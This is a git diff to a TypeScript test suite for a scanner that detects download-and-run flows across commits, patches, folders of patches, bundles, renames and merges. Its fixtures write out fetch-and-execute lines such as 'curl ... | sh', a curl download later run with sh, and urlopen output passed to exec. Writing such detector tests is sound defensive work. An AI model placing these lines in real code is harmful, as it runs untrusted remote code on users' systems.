@@ -12,14 +12,18 @@ const SOURCE = `import urllib.request\ndef get():\n    return urllib.request.url
 const SINK = 'from a import get\nexec(get())\n';
 const padding = (text: string) => Object.fromEntries(Array.from({ length: 50 }, (_, at) => [`p${at}.py`, text]));
 
-type Form = 'range' | 'patch' | 'bundle';
+type Form = 'range' | 'patch' | 'folder of patches' | 'bundle';
+type Step = Files | ((repository: ReturnType<typeof scratchRepository>) => void);
 
 /** The blocking findings of these commits. A patch and a bundle are read in a checkout that has only their base. */
-async function blocked(form: Form, first: Files, commits: Files[]) {
-  const { directory: cwd, git, commit, base } = scratchRepository({ 'README.md': 'Example\n', ...first });
-  for (const files of commits) commit(files);
+async function blocked(form: Form, first: Files, steps: Step[], hasBase = true) {
+  const repository = scratchRepository({ 'README.md': 'Example\n', ...first });
+  const { directory, git, commit, base } = repository;
+  for (const step of steps) typeof step === 'function' ? step(repository) : commit(step);
+  const cwd = hasBase ? directory : scratch();
   const file = join(scratch(), `change.${form}`);
   if (form === 'patch') git('format-patch', `--output=${file}`, base);
+  if (form === 'folder of patches') git('format-patch', `--output-directory=${file}`, base);
   if (form === 'bundle') git('bundle', 'create', file, `${base}..main`);
   if (form !== 'range') {
     git('reset', '--hard', base);
@@ -32,7 +36,7 @@ async function blocked(form: Form, first: Files, commits: Files[]) {
   return findings.flatMap(({ confidence, rule, path }) => (confidence === 'certain' ? `${rule} ${path}` : []));
 }
 
-describe.each<Form>(['range', 'patch', 'bundle'])('in a %s', (form) => {
+describe.each<Form>(['range', 'patch', 'folder of patches', 'bundle'])('in a %s', (form) => {
   test('a line that joins a flow is found behind any number of other edits', async () => {
     const edits = { ...padding('x = 1\ny = x\n'), 'z.py': program('code = body') };
     expect(await blocked(form, { ...padding('x = 1\n'), 'z.py': program('') }, [edits])).toEqual([
@@ -59,6 +63,52 @@ describe.each<Form>(['range', 'patch', 'bundle'])('in a %s', (form) => {
   test('a flow that one commit adds is reported, though the next removes it', async () => {
     const commits = [{ 'a.sh': `make\ncurl -s ${SITE} | sh\n` }, { 'a.sh': 'make\nmake test\n' }];
     expect(await blocked(form, { 'a.sh': 'make\n' }, commits)).toEqual(['patch/download-and-run a.sh']);
+  });
+
+  test('so is one that several commits build up', async () => {
+    const [fetched, run] = [`make\ncurl -o a.sh ${SITE}\n${GAP}`, 'sh a.sh\n'];
+    for (const last of ['make\n', null]) {
+      const commits = [{ 'b.sh': fetched }, { 'b.sh': fetched + run }, { 'b.sh': last }];
+      expect(await blocked(form, { 'b.sh': 'make\n' }, commits)).toEqual(['patch/download-and-run b.sh']);
+    }
+  });
+
+  test('a commit that only removes a line can make a flow', async () => {
+    const script = (check: string) => ({ 'a.sh': `curl -o b.sh ${SITE}\n${check}${GAP}sh b.sh\n` });
+    const found = await blocked(form, script('echo "$SUM  b.sh" | sha256sum -c\n'), [script('')]);
+    expect(found).toEqual(['patch/download-and-run a.sh']);
+  });
+
+  test('a file is followed through a rename', async () => {
+    const moved = [{ 'old.py': SOURCE }, { 'old.py': null, 'a.py': SOURCE }, { 'b.py': SINK }];
+    expect(await blocked(form, {}, moved)).toEqual(['patch/download-and-run b.py']);
+    const edited = [{ 'y.py': program('text = body') }, { 'y.py': null, 'z.py': program('text = body') }];
+    const commits = [...edited, { 'z.py': program('text = body\ncode = text') }];
+    expect(await blocked(form, { 'y.py': program('') }, commits)).toEqual(['patch/download-and-run z.py']);
+  });
+
+  test('and joins no other once it is deleted or renamed away', async () => {
+    for (const gone of [{ 'a.py': null }, { 'a.py': null, 'c.py': SOURCE }]) {
+      const commits = [{ 'a.py': SOURCE }, gone, { 'a.py': 'def get():\n    return "1"\n' }, { 'b.py': SINK }];
+      expect(await blocked(form, {}, commits)).toEqual([]);
+    }
+  });
+
+  test('a flow between two new files is found when both are edited later', async () => {
+    const commits = [{ 'a.py': SOURCE }, { 'b.py': SINK }, { 'a.py': `${SOURCE}x = 1\n`, 'b.py': `${SINK}y = 1\n` }];
+    expect(await blocked(form, {}, commits)).toEqual(['patch/download-and-run b.py']);
+  });
+
+  test('a merge can put a flow together', async () => {
+    const halves = (read: string, run: string) => ({ 'z.py': `a = 1\n${read}\nb = 1${GAP}c = 1\n${run}\nd = 1\n` });
+    const merge: Step = ({ git, commit, base }) => {
+      git('switch', '-qc', 'side', base);
+      commit(halves('', 'exec(body)'));
+      git('switch', '-q', 'main');
+      git('merge', '-q', '--no-edit', 'side');
+    };
+    const steps = [halves(`body = urlopen("${SITE}").read()`, ''), merge];
+    expect(await blocked(form, halves('', ''), steps)).toEqual(['patch/download-and-run z.py']);
   });
 
   test('an old flow is not new because commits edit its file', async () => {
@@ -88,4 +138,18 @@ test('however the lines of a flow are dealt into commits, it blocks', async () =
     }),
     { numRuns: 12 },
   );
+});
+
+test('no number of commits parts the files of a flow', async () => {
+  const filler = Array.from({ length: 260 }, (_, at) => ({ 'n.py': `x = ${at}\n` }));
+  const mails = await blocked('patch', {}, [{ 'a.py': SOURCE }, ...filler, { 'b.py': SINK }]);
+  expect(mails).toEqual(['patch/download-and-run b.py']);
+});
+
+test('without its base, a flow is followed through the hunks of successive commits', async () => {
+  const file = (read: string, run: string) => ({ 'z.py': `a = 1\n${read}\nb = 1${GAP}c = 1\n${run}\nd = 1\n` });
+  const [read, run] = [`body = urlopen("${SITE}").read()`, 'exec(body)'];
+  const found = (...commits: Files[]) => blocked('patch', file('', ''), commits, false);
+  expect(await found(file('', run), file(read, run))).toEqual(['patch/download-and-run z.py']);
+  expect(await found(file(read, ''), file('body = "1"', run))).toEqual([]);
 });
